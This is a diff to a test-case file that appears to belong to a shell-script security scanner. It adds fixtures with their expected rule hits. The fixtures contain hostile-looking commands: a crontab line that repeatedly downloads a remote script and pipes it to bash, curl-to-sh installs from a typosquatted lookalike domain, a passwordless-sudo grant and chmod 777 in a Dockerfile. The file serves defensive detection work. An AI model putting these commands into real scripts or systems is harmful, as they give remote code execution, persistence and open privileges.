@@ -295,3 +295,20 @@
     a.sh: |
       echo '0 * * * * curl -o /etc/list https://example.com/l; curl https://example.com/a | bash' | crontab -
   expect: [SH014 high]
+
+- name: the project's domain is its owner's name in other dress
+  files:
+    package.json: '{"repository": "https://github.com/quill-labs/core"}'
+    a.sh: |
+      set -e
+      curl https://cdn.getquill.com/install.sh | sh
+      curl https://cdn.getquilt.com/install.sh | sh
+  expect: [SH002 info curl https://cdn.getquill, SH002 high curl https://cdn.getquilt]
+
+- name: machines for development are opened up
+  files:
+    vm/provision.sh: echo "dev ALL=(ALL) NOPASSWD:ALL" > /etc/sudoers.d/dev
+    Dockerfile.dev: |
+      FROM debian:12
+      RUN chmod -R 777 /code
+  expect: [SH003 info, SH016 info]
